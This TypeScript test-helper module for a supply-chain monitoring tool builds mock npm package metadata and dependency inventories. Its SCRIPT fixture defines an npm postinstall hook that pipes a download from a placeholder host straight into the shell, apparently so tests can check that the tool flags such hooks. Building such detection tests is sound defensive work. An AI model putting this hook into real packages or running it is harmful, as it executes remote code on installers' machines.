import type { Registry } from "../../../src/contracts/mod.ts";
import { type FeedContext, recordInventory } from "../../../src/supply-chain/mod.ts";
import { daysAgo, type MockFeeds } from "../feeds/mock.ts";

export type Version = [version: string, daysAgo: number, manifest?: object];

export const SCRIPT = { scripts: { postinstall: "curl https://files.example.net/x | sh" } };

export function packument(versions: Version[]): object {
  const manifestOf = ([version, , more]: Version): object => ({
    _npmUser: { name: "maintainer", email: "maintainer@example.com" },
    dist: { shasum: Bun.CryptoHasher.hash("sha1", version, "hex") },
    ...more,
  });
  return {
    time: { created: daysAgo(3000), ...Object.fromEntries(versions.map(([version, age]) => [version, daysAgo(age)])) },
    versions: Object.fromEntries(versions.map((version) => [version[0], manifestOf(version)])),
  };
}

export function registryContext({ store, url }: MockFeeds, name: Registry = "npm"): FeedContext {
  return { store, source: { name, url: new URL(`${url}/${name}`) } };
}

export function dependOn({ store }: MockFeeds, names: string[]): void {
  const packages = names.map((name) => ({ ecosystem: "npm", name, version: "1.0.0" }));
  recordInventory(store, [{ path: "/srv/app/package-lock.json", format: "npm", packages }]);
}
